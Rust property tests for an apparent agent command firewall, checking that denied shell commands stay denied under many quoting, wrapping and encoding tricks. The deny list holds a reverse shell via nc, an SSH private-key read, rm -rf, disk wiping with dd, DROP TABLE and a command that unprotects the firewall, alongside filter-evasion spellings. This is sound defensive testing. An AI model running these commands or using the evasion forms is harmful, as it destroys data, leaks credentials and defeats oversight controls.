//! However a command is spelt and wrapped, its verdict stays.

use af_engine::Action;
use base64::Engine;
use base64::prelude::BASE64_STANDARD;
use proptest::prelude::*;
use proptest::sample::select;

use crate::{broken_rules, cases, verdict};

const DENIED: [(&str, &[&str]); 11] = [
    ("rm_rf", &["rm", "-rf", "out"]),
    ("rm_rf", &["rm", "out", "--force", "-R"]),
    ("git_danger", &["git", "-C", "app", "push", "origin"]),
    ("git_supply", &["git", "clone", "https://example.com/a.git"]),
    ("drop_table", &["psql", "-c", "DROP TABLE users"]),
    ("truncate", &["mysql", "-e", "TRUNCATE users"]),
    ("system_destruct", &["dd", "if=/dev/zero", "of=/dev/sdb"]),
    ("secret_leak", &["cat", "/home/user/.ssh/id_rsa"]),
    ("reverse_shell", &["nc", "-e", "/bin/sh", "192.0.2.7", "9001"]),
    ("persistence", &["tee", "-a", "/home/user/.bashrc"]),
    ("tamper", &["agent-firewall", "hosts", "unprotect"]),
];
const ALLOWED: [&[&str]; 5] = [
    &["rm", "-r", "out"],
    &["git", "commit", "-m", "Stop calling rm -rf; git push"],
    &["grep", "-rn", "DROP TABLE", "src"],
    &["cat", ".env.example"],
    &["psql", "-c", "SELECT 'TRUNCATE users'"],
];
const LAUNCHERS: [&str; 11] = [
    "sudo -u web",
    "env -i A=1",
    "nohup",
    "timeout 5",
    "nice -n 5",
    "command",
    "xargs -n1",
    "docker exec -it web",
    "kubectl exec web --",
    "uv run",
    "strace -f",
];
/// `SCRIPT` stands for the script as it is, `QUOTED` for it as one word, and `JSON` for it as a string of Python.
const WRAPPERS: [&str; 19] = [
    "ls; SCRIPT",
    "true &&\n SCRIPT\n",
    "( SCRIPT\n)",
    "{ SCRIPT\n} 2>&1 | cat",
    "if true; then SCRIPT\nfi",
    "for i in 1; do SCRIPT\ndone",
    "case a in a) SCRIPT\n;; esac",
    "echo \"$( SCRIPT\n)\"",
    "cat <( SCRIPT\n)",
    "step() { SCRIPT\n}; step",
    "bash -lc QUOTED",
    "eval QUOTED",
    "sh <<< QUOTED",
    "ssh -p 22 web QUOTED",
    "su web -c QUOTED",
    "find . -maxdepth 0 -exec sh -c QUOTED \\;",
    "scriptLEVEL=QUOTED; eval \"$scriptLEVEL\"",
    "bash <<'ENDLEVEL'\nSCRIPT\nENDLEVEL\n",
    "python3 - <<'ENDLEVEL'\nimport os\nos.system(JSON)\nENDLEVEL\n",
];

fn quoted(text: &str) -> String {
    format!("'{}'", text.replace('\'', r"'\''"))
}

/// One word, in one of the ways that a shell reads alike. `assignments` takes any variable that this needs.
fn spelt(word: &str, style: u8, assignments: &mut String) -> String {
    let (head, tail) = word.split_at(word.len() / 2);
    match style {
        0 => format!("\"{word}\""),
        1 => word.chars().flat_map(|c| ['\\', c]).collect(),
        2 => format!("{}\"\"\\\n{}", quoted(head), quoted(tail)),
        3 => format!(
            "$'{}'",
            word.bytes().map(|byte| format!("\\x{byte:02x}")).collect::<String>()
        ),
        4 => format!("\"$(printf %s {})\"", quoted(word)),
        5 => format!("\"${{nothing:-{}}}\"{}", head.replace('\'', ""), quoted(tail)),
        6 => {
            let name = format!("part{}", assignments.len());
            assignments.push_str(&format!("{name}={}; ", quoted(head)));
            format!("\"${{{name}}}\"{}", quoted(tail))
        }
        _ => quoted(word),
    }
}

fn wrapped(script: &str, wrapper: &str, level: usize) -> String {
    let wrapper = wrapper.replace("LEVEL", &level.to_string());
    let forms = [
        ("SCRIPT", script.into()),
        ("QUOTED", quoted(script)),
        ("JSON", serde_json::json!(script).to_string()),
    ];
    let (place, form) = forms
        .iter()
        .find(|(place, _)| wrapper.contains(place))
        .expect("a wrapper has a place");
    wrapper.replacen(place, form, 1)
}

fn respelt(words: &'static [&'static str]) -> impl Strategy<Value = String> {
    let styles = prop::collection::vec(0..8u8, words.len());
    let launchers = prop::collection::vec(select(&LAUNCHERS[..]), 0..3);
    (styles, launchers, prop::collection::vec(select(&WRAPPERS[..]), 0..4)).prop_map(
        move |(styles, launchers, wrappers)| {
            let mut assignments = String::new();
            let words: Vec<_> = words
                .iter()
                .zip(styles)
                .map(|(word, style)| spelt(word, style, &mut assignments))
                .collect();
            let script = format!("{assignments}{} {}", launchers.join(" "), words.join(" "));
            wrappers
                .iter()
                .enumerate()
                .fold(script, |script, (level, wrapper)| wrapped(&script, wrapper, level))
        },
    )
}

fn denied() -> impl Strategy<Value = (&'static str, String)> {
    select(&DENIED[..]).prop_flat_map(|(rule, words)| (Just(rule), respelt(words)))
}

proptest! {
    #![proptest_config(ProptestConfig {
        cases: 600,
        rng_seed: prop::test_runner::RngSeed::Fixed(1),
        failure_persistence: None,
        ..ProptestConfig::default()
    })]

    #[test]
    fn a_denied_command_stays_denied((rule, command) in denied()) {
        prop_assert!(broken_rules(&command).contains(&rule), "{rule}: {command}");
    }

    #[test]
    fn encoding_hides_nothing((rule, command) in denied()) {
        for encoded in [
            format!("echo {} | base64 -d | sh", BASE64_STANDARD.encode(&command)),
            format!("eval \"$(xxd -r -p <<< {})\"", hex::encode(&command)),
        ] {
            prop_assert!(broken_rules(&encoded).contains(&rule), "{rule}: {command}");
        }
    }

    #[test]
    fn a_broken_line_after_it_hides_nothing((rule, command) in denied(), junk in "[ -~\n]{0,12}") {
        prop_assert!(broken_rules(&format!("{command}\n{junk}")).contains(&rule), "{rule}: {command}\n{junk}");
    }

    #[test]
    fn an_allowed_command_stays_allowed(command in select(&ALLOWED[..]).prop_flat_map(respelt)) {
        prop_assert_eq!(verdict(&command).action, Action::Allow, "{}", command);
    }

    #[test]
    fn a_quoted_command_is_only_text((_, command) in denied(), program in select(&["echo", "git commit -m", "rg"][..])) {
        prop_assert_eq!(verdict(&format!("{program} {}", quoted(&command))).action, Action::Allow, "{}", command);
    }
}

#[test]
fn every_stopped_case_is_stopped_inside_a_shell_and_harmless_as_a_message() {
    let is_posix = |command: &&String| !crate::CASES[3].contains(&command.replace('\n', "⏎"));
    // A credential counts wherever it stands, and `drop/**/table` is SQL only as a whole argument.
    let is_command = |label: &str, command: &str| label != "secret_exfil" && !command.starts_with("drop/");
    for (label, command) in cases()
        .iter()
        .filter(|(label, command)| *label != "allow" && is_command(label, command))
    {
        let shell = if is_posix(&command) { "bash -c" } else { "pwsh -c" };
        assert!(
            verdict(&format!("{shell} {}", quoted(command))).action.stops(),
            "{label}: {shell} {command}"
        );
        assert_eq!(
            verdict(&format!("git commit -m {}", quoted(command))).action,
            Action::Allow,
            "{command}"
        );
    }
}
